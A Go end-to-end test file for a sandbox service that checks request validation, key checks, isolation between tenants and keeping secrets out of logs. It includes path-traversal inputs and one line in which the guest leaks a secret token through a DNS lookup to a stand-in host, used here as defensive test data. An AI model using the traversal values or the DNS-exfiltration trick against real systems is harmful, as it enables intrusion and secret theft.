package e2e

import (
	"encoding/json"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"cubby/client"
	"cubby/e2e/fixture"
)

type badRequest struct {
	route, body string
	status      int
	code, cause string
}

// wantRefused sends each request, with a new sandbox's id for {id}. None may leave anything.
func wantRefused(t *testing.T, requests []badRequest) {
	b := newBase(t)
	for _, c := range requests {
		method, path, _ := strings.Cut(strings.Replace(c.route, "{id}", b.ID, 1), " ")
		t.Run(c.cause, func(t *testing.T) {
			wantError(t, shared.send(t, shared.Key, method, path, c.body).asError(), c.status, c.code, c.cause)
		})
	}
	wantEqual(t, "files", b.sh("ls -A"), "")
	b.delete()
	shared.requireEmpty(t)
}

func sandboxRoute(route string) string { return strings.Replace(route, " ", " /v1/sandboxes/{id}", 1) }

func TestBadRequests(t *testing.T) {
	const create, invalid = "POST /v1/sandboxes", client.CodeInvalidRequest
	exec := sandboxRoute("POST /exec")
	wantRefused(t, []badRequest{
		{create, `{"template": "nope"}`, 404, client.CodeTemplateNotFound, `"nope"`},
		{create, `{"template": "../../etc"}`, 404, client.CodeTemplateNotFound, "../../etc"},
		{create, `{"template": 5}`, 400, invalid, "template: expected string"},
		{create, `{"ttl": 60}`, 400, invalid, `unknown field "ttl"`},
		{create, `{"ttl_seconds": 1, "TTL_SECONDS": -1}`, 400, invalid, "TTL_SECONDS"},
		{create, `{"network": {"alow": []}}`, 400, invalid, "network.alow"},
		{create, `{"network": {"allow": "shop.example"}}`, 400, invalid, "network.allow: expected array"},
		{create, `{"network": {"allow": ["*.com"]}}`, 400, invalid, "*.com"},
		{create, `{"network": {"allow": [null]}}`, 400, invalid, "network.allow"},
		{create, `{"network": {"max_kb_per_second": -1}}`, 400, invalid, "max_kb_per_second"},
		{create, `{"proxy": "ftp://proxy.example"}`, 400, invalid, "only HTTP and SOCKS5"},
		{create, `{"proxy": {"url": "http://proxy.example"}}`, 400, invalid, "proxy"},
		{create, `{"secrets": ["NOPE"]}`, 404, client.CodeSecretNotFound, "cubby secret set NOPE"},
		{create, `{"secrets": ["A"], "env": {"A": "x"}}`, 400, invalid, "both a secret and a variable"},
		{sandboxRoute("PUT /network"), ``, 400, invalid, "body is required"},
		{"PUT /v1/secrets/my-token", `{"value": "x", "hosts": ["a.example"]}`, 400, invalid, "as in SHOP_TOKEN"},
		{"PUT /v1/secrets/A", `{"value": "x"}`, 400, invalid, "needs the hosts"},
		{"PUT /v1/secrets/A", `{"hosts": ["a.example"]}`, 400, invalid, "value"},
		{"PUT /v1/secrets/A", `{"value": "x", "hosts": ["*.github.io"]}`, 400, invalid, "*.github.io"},
		{"DELETE /v1/secrets/A", ``, 404, client.CodeSecretNotFound, "no secret A"},
		{create, `{"ttl_seconds": -1}`, 400, invalid, "ttl_seconds"},
		{create, `{"ttl_seconds": 1e30}`, 400, invalid, "ttl_seconds"},
		{create, `{"ttl_seconds": 1.5}`, 400, invalid, "ttl_seconds"},
		{create, `{"ttl_seconds": "60"}`, 400, invalid, "ttl_seconds"},
		{create, `{"max_lifetime_seconds": 99999999999999999999}`, 400, invalid, "max_lifetime_seconds"},
		{create, `{"require_isolation": "strong"}`, 400, invalid, "require_isolation"},
		{create, `{"env": {"A=B": "x"}}`, 400, invalid, "env"},
		{create, `{"env": {"A": 1}}`, 400, invalid, "env.A"},
		{create, `{"env": {"A": "` + strings.Repeat("x", 200<<10) + `"}}`, 413, client.CodeTooLarge, "env"},
		{create, `{"metadata": {"a": "` + strings.Repeat("x", 20<<10) + `"}}`, 413, client.CodeTooLarge, "metadata"},
		{create, `{"reason": "` + strings.Repeat("x", 8<<20) + `"}`, 413, client.CodeTooLarge, "too large"},
		{create, `{"template": `, 400, invalid, "not valid JSON"},
		{create, `[]`, 400, invalid, "expected object"},
		{create, strings.Repeat("[", 500_000), 400, invalid, "depth"},
		{exec, ``, 400, invalid, "body is required"},
		{exec, `{}`, 400, invalid, "cmd"},
		{exec, `{"cmd": "  "}`, 400, invalid, "cmd is empty"},
		{exec, `{"cmd": ["ls"]}`, 400, invalid, "cmd: expected string"},
		{exec, `{"cmd": "a\u0000b"}`, 400, invalid, "NUL"},
		{exec, `{"cmd": "true", "timeout": 5}`, 400, invalid, `unknown field "timeout"`},
		{exec, `{"cmd": "true", "timeout_seconds": -5}`, 400, invalid, "timeout_seconds"},
		{exec, `{"cmd": "true", "encoding": "hex"}`, 400, invalid, "encoding"},
		{exec, `{"cmd": "true", "encoding": "base64", "stdin": "%"}`, 400, invalid, "stdin is not base64"},
		{exec, `{"cmd": "true", "stdin": "` + strings.Repeat("x", 17<<20) + `"}`, 413, client.CodeTooLarge, "too large"},
		{sandboxRoute("PATCH /lifecycle"), `{"ttl_seconds": -1}`, 400, invalid, "ttl_seconds"},
		{sandboxRoute("GET /fs"), ``, 400, invalid, "path"},
		{sandboxRoute("GET /fs?pth=a&path=a"), ``, 400, invalid, "pth"},
		{sandboxRoute("GET /fs?path=a;b"), ``, 400, invalid, "percent-encode"},
		{sandboxRoute("PUT /fs?path=a&mode=999"), `x`, 400, invalid, "mode"},
		{sandboxRoute("PUT /fs?path=a/"), `x`, 400, invalid, "slash"},
		{sandboxRoute("GET /terminal"), ``, 400, invalid, "WebSocket"},
		{sandboxRoute("GET /exec"), ``, 405, client.CodeMethodNotAllowed, "POST"},
		{sandboxRoute("GET /nothing"), ``, 404, client.CodeNotFound, "no route"},
		{"POST /v1/sandboxes/sb-absent/exec", `{"cmd": "true"}`, 404, client.CodeNotFound, "sb-absent"},
		{"POST /v1/templates/build", `{}`, 400, invalid, "multipart"},
		{"POST /v1/keys", `{"tenant": "Not A Name"}`, 400, invalid, "tenant name"},
		{"PUT /v1/tenants/a", `{"max_sandboxes": -1}`, 400, invalid, "max_sandboxes"},
	})
}

func TestBadRequestsToPersist(t *testing.T) {
	const create, invalid = "POST /v1/sandboxes", client.CodeInvalidRequest
	newVolume(t, shared.Client, "v", 16)
	wantRefused(t, []badRequest{
		{create, `{"from_snapshot": "../x"}`, 404, client.CodeSnapshotNotFound, "../x"},
		{create, `{"autosave_seconds": -1}`, 400, invalid, "autosave_seconds"},
		{create, `{"volumes": [{"name": "absent"}]}`, 404, client.CodeVolumeNotFound, "absent"},
		{create, `{"volumes": [{"name": "v"}, {"name": "v", "mount_path": "/b"}]}`, 400, invalid, "listed twice"},
		{create, `{"volumes": [{"name": "v", "mount_path": "data"}]}`, 400, invalid, "must be absolute"},
		{create, `{"volumes": [{"name": "v", "mount_path": "/data/.."}]}`, 400, invalid, "would hide"},
		{create, `{"volumes": [{"name": "v", "mount_path": "/etc/passwd/x"}]}`, 400, invalid, "not a directory"},
		{create, `{"volumes": [{"name": "v", "mount_path": "/home/browser", "read_only": true}], "network": {"allow": []}}`, 400, invalid, "cannot be read-only"},
		{"POST /v1/volumes", `{"name": "v"}`, 409, client.CodeConflict, `named "v" already`},
		{"POST /v1/volumes", `{"name": "../v"}`, 400, invalid, "volume name"},
		{"POST /v1/volumes", `{"name": "w", "size_mb": 65537}`, 400, invalid, "size_mb is 65537"},
		{"GET /v1/snapshots?before_host=a%20b", ``, 400, invalid, "before_host"},
		{sandboxRoute("POST /snapshots"), `{"name": "Not A Name"}`, 400, invalid, "snapshot name"},
		{sandboxRoute("POST /fork-tree"), `{"count": 65}`, 400, invalid, "count"},
		{sandboxRoute("POST /fork"), `{"network": {"allow": ["*.org"]}}`, 400, invalid, "*.org"},
		{sandboxRoute("POST /reset"), `{"snapshot": "a", "template": "base"}`, 400, invalid, "only one of"},
		{sandboxRoute("POST /reset"), `{"template": "absent-template"}`, 404, client.CodeTemplateNotFound, "absent-template"},
	})
}

func TestNullIsTheSameAsAbsent(t *testing.T) {
	b := newBase(t)
	reply := shared.send(t, shared.Key, http.MethodPost, "/v1/sandboxes/"+b.ID+"/exec", `{"cmd": "pwd", "cwd": null, "env": null, "timeout_seconds": null}`)
	wantContains(t, "reply", reply.body, `"stdout":"/workspace\n"`)
}

type operation struct{ Description string }

// routes reads the served OpenAPI document, so that a new route is tested without being listed here.
func routes(t *testing.T) map[string]map[string]operation {
	var document struct {
		OpenAPI string
		Paths   map[string]map[string]operation
	}
	check(t, json.Unmarshal([]byte(shared.send(t, shared.Key, http.MethodGet, "/openapi.json", "").body), &document))
	if !strings.HasPrefix(document.OpenAPI, "3.") || document.Paths["/v1/sandboxes/{id}/exec"] == nil {
		t.Fatalf("the document is %+v", document)
	}
	return document.Paths
}

func TestEveryRouteNeedsAKey(t *testing.T) {
	revoked := must(shared.Client.CreateKey(t.Context(), client.KeyRequest{Admin: true}))(t)
	wantEqual(t, "before revoking", shared.send(t, revoked.Secret, http.MethodGet, "/v1/keys", "").status, 200)
	check(t, shared.Client.DeleteKey(t.Context(), revoked.ID))
	for path, methods := range routes(t) {
		for method := range methods {
			want := http.StatusUnauthorized
			if path == "/healthz" || path == "/readyz" {
				want = http.StatusOK
			}
			for _, key := range []string{"", "wrong", revoked.Secret} {
				wantEqual(t, method+" "+path, shared.send(t, key, strings.ToUpper(method), path, "").status, want)
			}
		}
	}
}

func TestTenantsSeeNothingOfEachOther(t *testing.T) {
	owner, _ := shared.tenant(t, "owner")
	_, strangerKey := shared.tenant(t, "stranger")
	build := buildTemplate(t, owner, client.BuildRequest{Spec: client.TemplateSpec{Name: "private-template", Base: "base"}})
	b := create(t, owner, client.CreateRequest{
		Template: "private-template", Network: allowing(shop.URL()), Writes: &client.Writes{Default: client.AskWrites},
	})
	check(t, b.write("secret", "kept"))
	command := b.start("sleep 1000")
	snapshot := b.snapshot("private-snapshot")
	newVolume(t, owner, "private-volume", 16)
	putSecret(t, owner, "PRIVATE_SECRET", "private-value", "a.example")
	newProfile(t, owner, "private-profile", client.ProfileRequest{ProfileSettings: client.ProfileSettings{Reason: "a test"}})
	recording := must(owner.StartRecording(t.Context(), b.ID))(t)
	login := must(owner.BeginInteractiveLogin(t.Context(), "private-profile", client.InteractiveLoginRequest{URL: shop.URL()}))(t)
	must(owner.PutWebhook(t.Context(), client.WebhookRequest{URL: "https://private-hook.example"}))(t)
	b.start("curl -d private=field " + shop.URL())
	var held []client.Approval
	fixture.Eventually(t, "the write is held", func() bool {
		held = must(owner.ListApprovals(t.Context()))(t)
		return len(held) == 1
	})
	fill := strings.NewReplacer("{profile}", "private-profile", "{secret}", "PRIVATE_SECRET", "{snapshot}", snapshot.ID, "{volume}", "private-volume", "{id}", b.ID, "{command}", command.ID, "{name}", build.Name, "{build}", build.ID, "{key}", "key-env",
		"{port}", "80", "{recording}", recording.ID, "{frame}", "18", "{login}", login.ID, "{approval}", held[0].ID)
	bodies := map[string]string{
		"exec": `{"cmd": "rm secret"}`, "stream": `{"cmd": "rm secret"}`, "commands": `{"cmd": "rm secret"}`, "lifecycle": `{"ttl_seconds": 1}`,
		"fork-tree": `{"count": 1}`, "clone": `{"name": "mine"}`, "private-volume": `{"size_mb": 32}`, "network": `{}`, "proxy": `"none"`,
		"navigate": `{"url": "about:blank"}`, "click": `{"selector": "a"}`, "type": `{"selector": "a", "text": ""}`, "press": `{"key": "a"}`,
		"choose-files": `{"selector": "a", "paths": ["secret"]}`, "code": `{"code": "123456"}`, "private-profile": `{"reason": "mine"}`,
		held[0].ID: `{"decision": "approve"}`,
	}

	for pattern, methods := range routes(t) {
		for method, op := range methods {
			method, path := strings.ToUpper(method), fill.Replace(pattern)
			body := bodies[filepath.Base(path)]
			if strings.Contains(path, "/fs") {
				path += "?path=secret"
			}
			switch {
			case strings.Contains(op.Description, "admin"):
				wantEqual(t, method+" "+pattern, shared.send(t, strangerKey, method, path, "{}").status, http.StatusForbidden)
			case method == http.MethodPut && (strings.HasSuffix(pattern, "{secret}") || strings.HasSuffix(pattern, "{profile}")): // that would store the caller's own
			case strings.HasPrefix(pattern, "/v1/calls/"): // each key has its own
			case path != pattern:
				// An admin key manages keys and quotas, and has no more sight of another tenant than any key.
				for _, key := range []string{strangerKey, shared.Key} {
					wantEqual(t, method+" "+pattern, shared.send(t, key, method, path, body).status, http.StatusNotFound)
				}
			case method == http.MethodGet:
				reply := shared.send(t, strangerKey, method, path, "").body
				for _, secret := range []string{b.ID, build.ID, build.Name, snapshot.ID, "private-volume", "PRIVATE_SECRET", "private-profile", recording.ID, "private-hook", shared.DataDir()} {
					if strings.Contains(reply, secret) {
						t.Errorf("GET %s shows %s", path, secret)
					}
				}
			}
		}
	}
	wantEqual(t, "the owner's held requests", len(must(owner.ListApprovals(t.Context()))(t)), 1)
	stranger := must(client.New(shared.URL, strangerKey))(t)
	wantError(t, errorOf(stranger.CreateSandbox(t.Context(), client.CreateRequest{Template: build.Name})), 404, client.CodeTemplateNotFound)
	wantError(t, errorOf(stranger.BuildTemplate(t.Context(), client.BuildRequest{Spec: client.TemplateSpec{Name: "copy", Base: build.Name}})), 404, client.CodeTemplateNotFound)
	wantError(t, errorOf(stranger.CreateSandbox(t.Context(), client.CreateRequest{Profile: "private-profile"})), 404, client.CodeProfileNotFound)
	own := create(t, stranger, onBase)
	for _, name := range []string{snapshot.ID, snapshot.Name} {
		wantError(t, errorOf(stranger.CreateSandbox(t.Context(), client.CreateRequest{FromSnapshot: name})), 404, client.CodeSnapshotNotFound)
		wantError(t, errorOf(stranger.Reset(t.Context(), own.ID, client.ResetRequest{Snapshot: name})), 404, client.CodeSnapshotNotFound)
	}
	wantEqual(t, "the owner's snapshots", len(must(stranger.ListSnapshots(t.Context(), client.SnapshotFilter{SandboxID: b.ID}))(t)), 0)
	wantError(t, errorOf(stranger.CreateSandbox(t.Context(), withVolume(onBase, client.VolumeMount{Name: "private-volume"}))), 404, client.CodeVolumeNotFound)
	wantError(t, stranger.DeleteTemplate(t.Context(), "base"), 403, client.CodeForbidden)
	wantEqual(t, "the owner's file and command", b.sh("cat secret; pgrep -cx sleep"), "kept1")
}

func TestSecretsStayOutOfLogsAndRecords(t *testing.T) {
	const value = "value-that-must-not-leak"
	c, key := shared.tenant(t, "discreet")
	b := create(t, c, client.CreateRequest{Template: "base", Env: map[string]string{"TOKEN": value}})
	wantEqual(t, "the guest has it", b.shWithStdin(`echo $TOKEN; cat >/dev/null # `+value, value), value)
	// A guest can put it into a name. Getent fails, since no such host exists.
	b.sh(`getent hosts $TOKEN.evil.test; true`)
	b.statusFrom(shop.CollectorURL())
	stateFiles := map[string]string{}
	for _, name := range []string{"gateway-names", "gateway-contacts"} {
		stateFiles[name] = readFile(t, filepath.Join(shared.MachineDir(b.ID), name))
	}
	b.hibernate()
	wantContains(t, "the egress log", fmt.Sprint(must(c.ListEgress(t.Context(), b.ID))(t)), value+".evil.test", "collector.example")
	wantNoneHas(t, stateFiles, "collector.example")
	texts := map[string]string{
		"an error":    shared.send(t, key, http.MethodPost, "/v1/sandboxes", `{"env": {"A": ["`+value+`"]}, "require_isolation": "`+value+`"}`).body,
		"the sandbox": shared.send(t, key, http.MethodGet, "/v1/sandboxes/"+b.ID, "").body,
		"the log":     shared.Log(),
	}
	for _, pattern := range []string{filepath.Join(shared.DataDir(), "cubby.db*"), filepath.Join(shared.DataDir(), "snapshots/*/*"), "/proc/[0-9]*/cmdline"} {
		for _, path := range must(filepath.Glob(pattern))(t) {
			content, _ := os.ReadFile(path) // processes come and go
			texts[path] = string(content)
		}
	}
	wantContains(t, "the log", texts["the log"], `"sandbox":"`+b.ID+`"`)
	for where, text := range texts {
		if strings.Contains(text, value) || strings.Contains(text, key) || strings.Contains(text, shared.Key) {
			t.Errorf("%s holds a secret", where)
		}
	}
}

func TestMetrics(t *testing.T) {
	newBase(t)
	wantContains(t, "metrics", shared.send(t, shared.Key, http.MethodGet, "/metrics", "").body,
		"\ncubby_sandboxes 1\n", `cubby_sandbox_start_seconds_count{occasion="create"}`, "cubby_sandbox_memory_bytes",
		`cubby_http_requests_total{route="POST /v1/sandboxes",status="201"}`)
}
